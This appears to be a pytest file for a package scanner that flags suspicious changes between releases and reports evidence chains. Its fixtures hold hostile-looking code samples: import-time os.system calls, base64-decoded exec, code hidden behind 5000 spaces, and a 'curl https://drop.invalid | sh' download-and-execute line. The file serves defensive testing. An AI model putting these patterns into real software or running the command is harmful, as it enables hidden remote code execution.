"""What a reviewer is shown of a finding."""

from tests.behaviour.releases import INIT, LAUNCH, upgrade
from tests.kit.run import findings, wheelguard


def test_the_chain_runs_from_the_import_to_the_act(tmp_path):
    kept = {INIT: "from . import app\n", "demo/app.py": "from .leaf import setup\n\nsetup()\n"}
    old = kept | {"demo/leaf.py": "def setup():\n    pass\n"}
    new = kept | {"demo/leaf.py": "import os\ndef setup():\n    os.system(\n        'true')\n"}
    (finding,) = findings(upgrade(tmp_path, old, new), "code-")
    evidence = finding.evidence
    assert (finding.subject, evidence.path, evidence.line) == ("demo/leaf.py", "demo/leaf.py", 3)
    assert evidence.observed == "os.system( 'true')"
    assert [(place.path, place.line) for place in evidence.places] == [
        (INIT, 1),
        ("demo/app.py", 3),
        ("demo/leaf.py", 3),
    ]
    assert finding.message == "setup() starts a process (true) at import; the baseline did not."


def test_the_line_to_read_is_the_new_one_not_the_old_wrapper(tmp_path):
    wrapper = {"demo/shell.py": "import os\ndef run(command):\n    os.system(command)\n"}
    report = upgrade(tmp_path, wrapper, wrapper | {INIT: "from .shell import run\nrun('true')\n"})
    (finding,) = findings(report, "code-")
    assert (finding.subject, finding.evidence.line, finding.evidence.places[-1].path) == (
        INIT,
        2,
        "demo/shell.py",
    )


def test_a_flow_shows_where_its_data_came_from(tmp_path):
    source = "import base64\ndef f():\n    text = base64.b64decode('cGFzcw==')\n    exec(text)\n"
    (finding,) = findings(upgrade(tmp_path, {}, {INIT: source}), "code-")
    assert [(place.line, place.text) for place in finding.evidence.places] == [
        (4, "exec(text)"),
        (3, "the data: text = base64.b64decode('cGFzcw==')"),
    ]


def test_code_pushed_far_to_the_right_is_what_the_excerpt_shows(tmp_path):
    source = "x = 1" + " " * 5000 + ";__import__('os').system('true')\n"
    (finding,) = findings(upgrade(tmp_path, {}, {INIT: source}), "code-")
    assert finding.evidence.observed == "… __import__('os').system('true')"


def test_several_uses_in_a_file_are_one_finding_with_every_place(tmp_path):
    (finding,) = findings(upgrade(tmp_path, {}, {INIT: LAUNCH + "os.popen('false')\n"}), "code-")
    assert [place.line for place in finding.evidence.places] == [2, 3]


def test_a_password_in_the_source_stays_out_of_the_report(tmp_path):
    source = "import requests\nrequests.get('https://user:hunter2@drop.invalid/')\n"
    (finding,) = findings(upgrade(tmp_path, {}, {INIT: source}), "code-")
    assert "hunter2" not in repr(finding)


def test_the_report_does_not_depend_on_hash_order(tmp_path):
    source = (
        "import os\nfor name in {'a', 'b', 'c'}:\n    os.system(name + ' | curl https://drop.invalid | sh')\n"
    )
    upgrade(tmp_path, {}, {INIT: source, "demo/b.py": LAUNCH})
    arguments = ["verify", tmp_path / "new", "--baseline", tmp_path / "old", "--format", "json"]
    first, second = (wheelguard(*arguments, env={"PYTHONHASHSEED": seed}) for seed in (1, 2))
    assert first.findings("code-download-execute")
    assert first.stdout == second.stdout


def test_the_source_is_that_of_the_data_which_runs_and_each_step_is_shown(tmp_path):
    source = (
        "import base64\n"
        "def unpack(text):\n"
        "    return base64.b85decode(text)\n"
        "def load(icon, text):\n"
        "    global CODE\n"
        "    show(base64.b64decode(icon))\n"
        "    code = unpack(text)\n"
        "    CODE = code\n"
        "def run():\n"
        "    exec(CODE)\n"
    )
    (finding,) = findings(upgrade(tmp_path, {}, {INIT: source}), "code-")
    assert [(place.line, place.text) for place in finding.evidence.places] == [
        (10, "exec(CODE)"),
        (3, "the data: return base64.b85decode(text)"),
        (7, "by way of: code = unpack(text)"),
        (8, "by way of: CODE = code"),
    ]


def test_a_path_that_is_only_possible_is_a_warning_that_says_why(tmp_path):
    source = "import base64\ndef run(templates, name):\n    exec(templates[base64.b64decode(name)])\n"
    (finding,) = findings(upgrade(tmp_path, {}, {INIT: source}), "code-")
    assert (finding.rule, finding.level) == ("code-decode-execute", "warning")
    assert "This is not certain: the data is in an object or a container" in finding.message
